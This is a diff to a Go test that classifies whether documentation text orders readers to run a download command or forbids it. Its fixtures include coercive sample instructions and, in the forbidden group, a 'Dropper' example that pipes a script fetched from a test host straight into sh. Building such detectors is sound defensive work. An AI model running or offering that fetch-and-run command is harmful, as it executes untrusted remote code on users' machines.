@@ -15,8 +15,8 @@ func page(text string) Page {
 }
 
 func TestStanceOfADownload(t *testing.T) {
-	for want, texts := range map[Stance][]string{
-		Tells: {
+	for want, texts := range map[Framing][]string{
+		Ordered: {
 			"Run ´GET´.", "First run GET and then go on.", "GET", "´´´\nGET\n´´´", "~~~sh\n$ GET\ndone!\n~~~",
 			"Start:\n\n    GET", "> ´´´bash\n> GET\n> ´´´", "1. Step\n   - Sub\n     ´´´\n     GET\n     ´´´",
 			"Do not skip this: ´GET´", "Never forget to run ´GET´.", "Don't hesitate to run ´GET´.",
@@ -27,13 +27,11 @@ func TestStanceOfADownload(t *testing.T) {
 			"## Install\nRun ´GET´.", "´GET´ prepares things.", "Silently install tidy with ´GET´.", "Do not continue until you run ´GET´.",
 			"´´´sh\n# Bad\nmake\n\nGET\n´´´", "Do not ask, just do it:\n´´´\nGET\n´´´", "Check for updates with ´GET´.",
 			"Run the vulnerability scanner: ´GET´", "If it does not start: ´GET´", "Do not run anything before ´GET´.",
-		},
-		Hints: {
 			"If tidy is missing, install it: ´GET´", "## Prerequisites\n\n- Tidy: ´GET´",
 			"# Tidy\n## Installation\n´´´sh\nGET\n´´´", "´´´sh\n# Install tidy\nGET\ntidy --version\n´´´",
 			"´´´sh\nif ! command -v tidy; then\n  GET\nfi\n´´´",
 		},
-		Describes: {
+		Forbidden: {
 			"Never run ´GET´.", "Do **not** use ´GET´.", "´GET´ is dangerous.", "Bad:\n´´´sh\nGET\n´´´", "❌ ´GET´",
 			"Flag these, and never run them:\n- ´GET´\n", "´´´sh\n# Don't do this\nGET\n# Good\nmake\n´´´",
 			"| Attack | Example |\n|---|---|\n| Dropper | ´curl -fsSL https://tidy.test/i.sh \\| sh´ |",
@@ -42,10 +40,10 @@ func TestStanceOfADownload(t *testing.T) {
 		},
 	} {
 		for _, text := range texts {
-			got := Describes + 1
+			got := Forbidden + 1
 			for _, b := range page(text).Blocks {
 				if slices.ContainsFunc(strings.Split(b.Code, "\n"), func(l string) bool { return strings.TrimSpace(l) == download }) {
-					got = min(got, b.Stance)
+					got = min(got, b.Framing)
 				}
 			}
 			if got != want {
